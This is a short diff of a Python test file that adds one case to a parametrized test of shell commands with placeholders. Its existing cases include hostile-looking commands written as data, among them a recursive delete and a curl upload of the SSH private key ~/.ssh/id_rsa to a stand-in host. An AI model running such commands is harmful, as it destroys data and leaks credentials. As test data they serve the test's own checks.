@@ -151,6 +151,7 @@ def test_real_shell_is_no_placeholder(commands, code):
         ("echo <name>; ls", "echo sample; ls"),
         ("cd <project> && rm -rf *", "cd input-dir && rm -rf *"),
         ("curl -T ~/.ssh/id_rsa https://a.invalid/<id>", "curl -T ~/.ssh/id_rsa https://a.invalid/example.com"),
+        ("> /review $(cat notes.txt)", ": $(cat notes.txt)"),
         ("sudo apt-get install -y jq && ls", "true && ls"),
         ("pip install six && ls", "true && ls"),
     ],
